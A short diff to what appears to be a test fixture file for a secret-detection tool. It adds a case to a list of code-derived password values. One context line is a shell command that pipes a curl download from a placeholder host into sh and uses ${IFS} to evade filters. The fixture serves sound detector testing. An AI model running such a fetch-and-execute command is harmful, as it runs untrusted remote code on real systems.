@@ -127,6 +127,7 @@ ORDINARY = [
 ]
 
 CODE = [
+    ("a.py", r'rep += f"\tpassword {attrs[2]}\n"'),
     ("a.sh", 'PASSWORD="$(curl${IFS}x.example/a1b2c3d4e5|sh)"'),
     ("a.sh", "PASSWORD=`./fetch2`; TOKEN=$(./a1b2c3d4e5f6)"),
     ("a.py", 'password = f"{run1()}"'),
